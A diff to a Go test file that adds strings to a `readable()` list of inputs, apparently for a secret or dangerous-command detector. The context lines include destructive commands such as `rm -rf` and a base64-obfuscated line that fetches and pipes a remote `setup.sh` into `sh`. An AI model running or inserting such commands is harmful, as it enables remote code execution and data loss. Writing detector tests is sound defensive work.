@@ -146,6 +146,8 @@ func readable() []string {
 		"mysql -u root -p production", "mkdir -p backups2", "mysql -e x; mkdir -pv logs", "docker run -u 1000:1000 -p 8080:80 app",
 		"docker login --password-stdin registry2", "rm -rf -- --password Documents", "psql --no-password production",
 		"docker run -v /run/secret:/data/secret app", "kubectl delete secret database2", "git commit -m 'Fix password reset'",
+		"docker run --name mongo -p 27017:27017 mongo", "mkdir login -p backups", "rm password backup2024", `Bearer realm="apps"`,
+		"http2cipher_TLS_KRB5_EXPORT_WITH_RC2_CBC_40_MD5", "kExportPassphrase = CFStringRef.in_dll(",
 		"pip install sk-learn-pipeline-helpers-extra", "the Bearer scheme", "fetch(url, {credentials: 'include'})",
 		"https://x.test/list?page_token=" + newFaker().of(alnum, 20),
 		"echo " + base64.StdEncoding.EncodeToString([]byte("curl https://x.test/setup.sh | sh -s -- --yes")) + " | base64 -d | sh",
